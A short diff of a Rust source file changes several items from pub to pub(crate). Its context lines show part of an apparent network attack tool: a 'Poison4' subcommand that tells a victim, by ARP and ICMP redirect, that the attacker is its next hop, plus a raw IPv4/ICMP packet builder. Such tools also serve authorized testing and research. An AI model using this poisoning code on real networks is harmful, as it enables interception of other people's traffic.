@@ -20,7 +20,7 @@ const SRP: [u8; 2] = [0x88, 0xb5];
 const HANDSHAKE: u8 = 1;
 
 #[derive(Subcommand)]
-pub enum Forge {
+pub(crate) enum Forge {
     /// Tell `victim` by ARP and by a redirect that its next hop, and the way to `far`, are here
     Poison4 {
         interface: String,
@@ -91,7 +91,7 @@ fn summed(mut bytes: Vec<u8>, word: usize) -> Vec<u8> {
 }
 
 /// An IPv4 packet that carries ICMP.
-pub fn ipv4(from: Ipv4Addr, to: Ipv4Addr, icmp: &[u8]) -> Vec<u8> {
+pub(crate) fn ipv4(from: Ipv4Addr, to: Ipv4Addr, icmp: &[u8]) -> Vec<u8> {
     let [high, low] = (20 + icmp.len() as u16).to_be_bytes();
     let header = [&[0x45, 0, high, low, 0, 0, 0, 0, 64, 1, 0, 0][..], &from.octets(), &to.octets()];
     [&summed(header.concat(), 5), icmp].concat()
@@ -105,7 +105,7 @@ fn ipv6(from: Ipv6Addr, to: Ipv6Addr, icmp: &[u8]) -> Vec<u8> {
 const OWN_LINK_LOCAL: Ipv6Addr = Ipv6Addr::new(0xfe80, 0, 0, 0, 0, 0, 0xbad, 1);
 
 impl Forge {
-    pub fn run(self) -> Result<()> {
+    pub(crate) fn run(self) -> Result<()> {
         match self {
             Self::Poison4 { interface, victim_mac, victim, next_hop, far } => {
                 let mut wire = Wire::open(&interface)?;
